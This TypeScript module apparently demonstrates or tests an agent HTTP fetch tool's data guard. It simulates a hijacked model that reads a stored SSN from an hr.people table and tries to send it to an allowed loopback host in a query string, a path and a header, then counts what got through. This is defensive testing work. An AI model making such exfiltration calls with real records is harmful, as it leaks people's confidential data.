import { buildHttpFetchTool, type HttpFetchOptions } from '../agent/index.ts';
import { isRecord, valueAt } from '../utility/values.ts';
import type { LoopbackServer } from './loopback.ts';
import type { ScratchHarper } from './scratchHarper.ts';

const TABLE = { database: 'hr', table: 'people' };

async function storeAndReadRow(harper: ScratchHarper): Promise<string> {
	await harper.operate({ operation: 'create_table', ...TABLE, primary_key: 'id' });
	await harper.operate({ operation: 'insert', ...TABLE, records: [{ id: 1, ssn: '078-05-1120' }] });
	const { body } = await harper.operate({ operation: 'search_by_id', ...TABLE, ids: [1], get_attributes: ['ssn'] });
	return String(valueAt(body, [0, 'ssn']));
}

/**
 * Makes the calls that a hijacked model would: it reads a row, and puts it into requests to a host that `allow` lists.
 * No model is at hand, so they go to a tool built here from the policy that Harper is running.
 */
export async function showLeak(harper: ScratchHarper, allowed: LoopbackServer): Promise<void> {
	const running = valueAt((await harper.operate({ operation: 'get_agent_config' })).body, ['httpFetch']);
	if (!isRecord(running)) return;
	const { allow, publicOnly, dataGuard }: HttpFetchOptions = running;
	const tool = buildHttpFetchTool({ allow, publicOnly, dataGuard })!;
	const ssn = await storeAndReadRow(harper);
	const before = allowed.requests;

	console.log(`\nA leak: read a row of hr.people, then send its number, ${ssn}, to the allowed host`);
	const leaks = {
		query: { url: `${allowed.url}/?ssn=${ssn}` },
		path: { url: `${allowed.url}/${ssn}` },
		header: { url: allowed.url, headers: { 'x-note': ssn } },
	};
	for (const [place, args] of Object.entries(leaks)) {
		const said = await tool.handler(args, { confidential: true }).then(
			({ status }) => `sent, and answered ${status}`,
			(error) => `stopped, as ${String(valueAt(error, ['reason']))}`
		);
		console.log(`  In a ${place}: ${said}`);
	}
	console.log(`\nRequests that carried the number out: ${allowed.requests - before}`);
}
